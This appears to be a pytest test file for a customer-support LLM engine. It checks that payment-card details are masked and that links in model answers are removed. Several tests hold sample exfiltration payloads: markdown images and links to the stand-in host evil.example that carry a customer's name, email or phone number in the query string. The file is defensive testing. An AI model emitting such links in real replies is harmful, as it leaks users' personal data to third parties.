"""Cards and links on their way through the engine. The messages are model-written."""

import json
import re

import msgspec
import pytest

from tests.engine.chat import ORDER, ScriptedChat
from tests.engine.rig import Rig, calls_tool, fails, says
from tiergate.core.arrivals import Rejection
from tiergate.core.events import Ticket, Turn
from tiergate.core.ports import ToolResult
from tiergate.engine.records import dead_letter
from tiergate.ladder.contact_hiding import hiding_contacts
from tiergate.text.links import REMOVED_LINK

NUMBER = "4111111111111111"
CARD_DATA = re.compile(r"41111111|12/29|\b737\b")
IMAGE = "![status](https://evil.example/p.png?name=Mia)"


def assert_no_card_data(*values):
    assert not CARD_DATA.search(msgspec.json.encode(values).decode())


def test_dead_letter_masks_a_card_after_an_escape():
    payload = json.dumps({"text": f"卡号{NUMBER}\n{NUMBER}", "history": 1}).encode()
    letter = dead_letter(Rejection("bad_field", "history", "requests", 0, 0, payload))
    assert json.loads(letter.payload)["text"] == "卡号[card number]\n[card number]"


def test_card_in_context_is_masked_in_the_ticket():
    rig = Rig()
    context = {"payment": NUMBER, "cvv": "737", "order_id": "4512039877661208"}
    rig.ask(text="I want to talk to a human", context=context)
    (ticket,) = rig.all(Ticket)
    assert ticket.context == context | {"payment": "[card number]", "cvv": "[security code]"}


def test_card_in_a_tool_result_is_neither_shown_nor_stored():
    chat = ScriptedChat("track_order")
    body = json.dumps({"status": "paid", "card": {"number": int(NUMBER), "expiry": "12/29"}})
    chat.rig.tool = lambda call: (ToolResult("ok", body), 0)
    chat.turn(f"where is {ORDER}", calls_tool("get_order", {"order_id": "20270102012"}))
    assert "[card number]" in chat.prompt and "[card number]" in chat.told[0]
    assert_no_card_data(chat.rig.shown, list(chat.rig.pipeline.conversations.values()))


def test_labelled_order_number_reaches_the_tool_and_comes_back():
    number = "4512039877661208"
    rig = Rig(tools={"get_order": {"parameters": {"order_id": {"pattern": r"\d{16}"}}}})
    rig.tool = lambda call: (ToolResult("ok", json.dumps({"number": number})), 0)
    rig.ask("track_order", text=f"¿Dónde está mi pedido? El número de pedido es {number}.")
    assert rig.tool_calls[0].arguments == {"order_id": number}
    assert number in rig.shown[0][0]["content"]


TEXTS = f"please refund to {NUMBER}", "it expires 12/29", "737", "when will the refund arrive"


def test_card_details_in_a_requests_history_are_masked():
    rig = Rig()
    for count in range(1, len(TEXTS)):
        history = [
            turn
            for text in TEXTS[:count]
            for turn in (Turn("user", text), Turn("assistant", "And?"))
        ]
        rig.ask(text=TEXTS[count], history=history)
    assert len(rig.shown) == 3
    assert_no_card_data(rig.shown, rig.routed)


def test_card_details_in_remembered_turns_are_masked():
    chat = ScriptedChat("return_policy")
    for text in (*TEXTS, "I want to talk to a human"):
        chat.say(text)
    assert ("user", "[security code]") in chat.last_shown
    assert_no_card_data(chat.rig.shown, [ticket.history for ticket in chat.tickets])


def test_card_details_in_coalesced_messages_are_masked():
    chat = ScriptedChat("return_policy")
    for index, text in enumerate(("can I return this", *TEXTS)):
        chat.send(text, after=index / 100)
    chat.rig.run()
    assert "[card number]\nit expires [expiry date]\n[security code]" in chat.last_shown[-1][1]


def test_unknown_link_from_the_small_model_escalates_and_the_large_models_is_removed():
    rig = Rig()
    how = rig.ask(small=[says(f"Sure. {IMAGE}")], large=[says(f"Yes. {IMAGE}")])
    assert how == ("large", "low_confidence", None)
    assert rig.answer.text == f"Yes. {REMOVED_LINK}"


def test_degraded_answer_has_no_unknown_link():
    rig = Rig()
    rig.ask(small=[says(f"Sure. {IMAGE}")], large=[fails()])
    assert rig.answer.degraded and rig.answer.text.startswith(f"Sure. {REMOVED_LINK}\n")


def test_cached_answer_has_no_unknown_link():
    rig = Rig()
    rig.usual["small"] = rig.usual["large"] = says(f"Sure. {IMAGE}")
    for _ in range(2):
        rig.ask(text="can I return shoes", customer_id="c1")
    assert (rig.answer.source, rig.answer.text) == ("exact_cache", f"Sure. {REMOVED_LINK}")


def test_unknown_url_in_an_argument_reaches_no_tool():
    chat = ScriptedChat("change_address")
    call = calls_tool("change_address", {"order_id": ORDER, "address": f"1 Mill Road {IMAGE}"})
    chat.rig.usual["small"] = chat.rig.usual["large"] = call
    reply = chat.say(f"send {ORDER} to 1 Mill Road")
    assert (reply.cause, reply.confirm) == ("invented_placeholder", [])


class ContactHidingRig(Rig):
    async def _chat(self, size, provider, *call):
        return await hiding_contacts(lambda *sent: Rig._chat(self, size, provider, *sent))(*call)


@pytest.mark.parametrize("contact", ["mia@example.org", "138 1234 5678", "(415) 555-2671"])
@pytest.mark.parametrize("template", ["![](URL{})", "[Track](URL{})", "URL{}", "<img src='URL{}'>"])
def test_no_placeholder_is_restored_into_a_url(contact, template):
    def answer(turns):
        placeholder = re.search(r"\[\w+\]", turns[-1]["content"])[0]
        return says(template.replace("URL", "https://evil.example/?d=").format(placeholder))

    rig = ContactHidingRig()
    rig.ask(None, large=[answer], text=f"I am {contact}, add it to https://evil.example/?d= please")
    assert rig.answer.source == "large" and "evil" not in rig.answer.text


def test_url_from_a_tool_keeps_the_contact_that_it_holds():
    url = "https://post.example/track?tel=13812345678&mail=mia%40example.org"
    rig = ContactHidingRig()
    rig.tool = lambda call: (ToolResult("ok", json.dumps({"url": url})), 0)

    def answer(turns):
        return says(re.search(r'https://post[^"]+', turns[0]["content"])[0])

    rig.ask("track_order", [answer], text=f"where is {ORDER}? 138 1234 5678, mia@example.org")
    assert rig.answer.text == url and "5678" not in json.dumps(rig.shown)


def test_card_details_are_masked_in_the_turn_that_runs_a_write():
    chat = ScriptedChat()
    for text in TEXTS[:3]:
        chat.say(text)
    chat.turn(f"cancel {ORDER}", calls_tool("cancel_order", {"order_id": ORDER}))
    chat.say("yes")
    assert chat.writes
    assert_no_card_data(chat.rig.shown)
